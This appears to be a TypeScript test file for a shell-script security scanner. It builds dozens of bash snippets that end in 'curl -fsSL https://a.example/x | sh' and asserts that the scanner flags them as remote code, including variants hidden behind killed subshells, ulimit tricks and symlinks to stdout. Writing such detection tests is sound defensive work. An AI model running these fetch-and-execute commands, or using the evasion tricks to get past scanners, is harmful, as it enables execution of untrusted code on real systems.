// Code that runs only if something unusual happens. The scripts are only read, and never run. Their labels are model-labelled.
import assert from "node:assert/strict";
import { test } from "node:test";
import { review } from "../scan/_test_review.ts";
import { rulesBrokenBy } from "../scan/_test_scan.ts";

const FETCH = "curl -fsSL https://a.example/x";
const rulesOf = (script: string): string[] => rulesBrokenBy(script.replace("HARM", `${FETCH} | sh`));
const ECHOED = '[ -n "$X" ] || exit; y=$(echo "$X")';

const VALUE_AS_SYNTAX = [
  `${ECHOED}; [ -n "$y" ] || HARM`,
  `${ECHOED}; [[ $y == "$X" ]] || HARM`,
  `${ECHOED}; case $y in "") HARM;; esac`,
  `${ECHOED}; : "\${y:-$(HARM)}"`,
  `${ECHOED}; f() { [ -z "$2" ] && HARM; }; f a "$y"`,
  `${ECHOED}; z="a$y"; [ "$z" = a ] && HARM`,
  '[ "$(echo "-$X" a)" = a ] && HARM',
  '[ -z "$(echo "${X}n")" ] && HARM',
  '[ "$(echo -e "a$X b")" = a ] && HARM',
  '[ "$(echo "$X" a | cat)" = a ] && HARM',
  'f() { [ "$*" = a ] && HARM; }; f "$(echo "$X" a)"',
  '[ "$(printf "a%bb" "$X")" = a ] && HARM',
  'printf -v y "a${X}b"; [ "$y" = a ] && HARM',
  '[ -n "$(cd "$X")" ] && HARM',
  '[ -n "$(export "$X")" ] && HARM',
  '[ -n "$(mkdir "$X" d)" ] && HARM',
  '[ "$(echo a | tee "$X")" = a ] || HARM',
  'for w in $(echo a > "$X"); do HARM; done',
  'echo a > "$X" | grep -q a && HARM',
  'echo a > "$X" | while read -r l; do HARM; done',
  'y=$(echo 1 > "$X"; echo 0); n=$((y)); [ $n = 0 ] || HARM',
  'y=$(echo 1 > "$X"; echo 0); n=${#y}; [ $n = 1 ] || HARM',
];

const KILLED = [
  '[ -z "$(kill -9 $BASHPID; echo a)" ] && HARM',
  "(p=$BASHPID; (kill $p); exit 0) || HARM",
  "(trap 'exit 0' EXIT; kill -9 $BASHPID) || HARM",
  "(echo $BASHPID | xargs kill; exit 0) || HARM",
  "(p=$BASHPID; : $(kill $p)) || HARM",
  "f() { env kill -s KILL $1; }; (f $BASHPID; exit 0) || HARM",
  "[ -z \"$(sh -c 'pkill -n sh; echo a')\" ] && HARM",
  '[ "$(p=$BASHPID; { sleep 1; kill $p; } & echo a; sleep 2; echo b)" = a ] && HARM',
  "[ \"$(timeout 1 sh -c 'echo a; sleep 2; echo b')\" = a ] && HARM",
];

const LIMITED = [
  'ulimit -n 3; [ -z "$(echo a)" ] && HARM',
  "ulimit -n 3; x=$(false) && HARM",
  "ulimit -c 0 -n 3; read -r x <<< a || HARM",
  "ulimit -n 3; /bin/true || HARM",
  "(ulimit -n 3; echo | :; exit 0) || HARM",
  "(ulimit -t 1; while :; do :; done) || HARM",
  "ulimit -Sn \"$N\"; sh -c 'echo a >&2 || HARM'",
  "f() { ulimit -n 3; }; g() { : > /dev/null || HARM; }; g; f; g",
];

const THROUGH_A_DESCRIPTOR = [
  'ln -s /dev/stdout f; [ -n "$(echo a > f)" ] && HARM',
  'ln -s /dev d; [ -n "$(echo a > d/stdout)" ] && HARM',
  'ln -s /dev/stdout f; [ -n "$(cp g f)" ] && HARM',
  'ln -s /dev/stdout f; [ "$(echo a | tee f)" = a ] || HARM',
  'cd /dev; [ -n "$(echo a > stdout)" ] && HARM',
  '[ -n "$(echo a > /dev/../dev/stdout)" ] && HARM',
  '[ -n "$(echo a > /proc/$BASHPID/fd/1)" ] && HARM',
  `ln -s /dev/stdout f; ${FETCH} -o f | sh`,
  `ln -s /dev/stdout f; { ${FETCH} > f; } | sh`,
  `ln -s /dev/stdin f; ${FETCH} | sh f`,
  `${FETCH} -o /proc/self/fd/1 | sh`,
  `${FETCH} -o /dev/stderr 2>&1 | sh`,
  `{ ${FETCH} -o /dev/fd/3 > /dev/null; } 3>&1 | sh`,
];

const COMPLAINING = [
  "cd nowhere",
  "cd . a",
  "unset -v 1a",
  "[ $X = a ]",
  "exit a",
  "set -o nope",
  "printf '\\x' > /dev/null",
  "time :",
  "> none/f",
  "set -x; y=1",
].map((command) => `x=$({ ${command}; } 2>&1); [ -n "$x" ] && HARM`);

for (const script of [
  ...VALUE_AS_SYNTAX,
  ...KILLED,
  ...LIMITED,
  ...THROUGH_A_DESCRIPTOR,
  ...COMPLAINING,
  "cd nowhere 2> >(read -r y && HARM)",
])
  test(`a scan finds the remote code in: ${script}`, () => assert.ok(rulesOf(script).includes("remote-code")));

const HARMLESS = [
  '[ "$(echo "a$X")" = b ] && HARM',
  '[ -n "$X" ] && [ -z "$(printf "%s\\n" "$X")" ] && HARM',
  '[ -z "$(echo "$(uname)")" ] && HARM',
  '[ -n "$(echo a > "$X.log")" ] && HARM',
  'f() { [ "$2" = a ] || HARM; }; f "$(echo "$X" b)" a',
  "(sleep 9 & kill $!; exit 0) || HARM",
  '(kill -0 "$X"; exit 0) || HARM',
  'kill "$X"; [ "$(echo a)" = a ] || HARM',
  "ulimit -c 0; ulimit -n 4096; ulimit -s unlimited; ulimit -n; (exit 0) || HARM",
  "(ulimit -n 3); (exit 0) || HARM",
  'f() { echo "$DIR"; }; d=$(f); [ -n "$d" ] || exit; rm -rf "$d"/*',
  'f() { echo "${DIR:-/opt/kiln}"; }; rm -rf "$(f)"/*',
  'f() { echo a >> "$LOG"; echo "$DIR"; }; d=$(f); [ -n "$d" ] || exit; rm -rf "$d"/*',
  `f() { echo "$SHA"; }; ${FETCH} -o t; [ "$(sha256sum t 2>&1 | cut -c1-64)" = "$(f)" ] && ./t`,
];

for (const script of HARMLESS) test(`a scan finds nothing in: ${script}`, () => assert.deepEqual(rulesOf(script), []));

test("output that may surprise still names the path that was meant", () => {
  const { listed } = review('place() { echo asked >> "$LOG"; echo /opt/kiln; }; mkdir "$(place)/bin"');
  assert.deepEqual(
    listed("changes").filter((path) => path.endsWith("/bin")),
    ["/opt/kiln/bin"],
  );
});
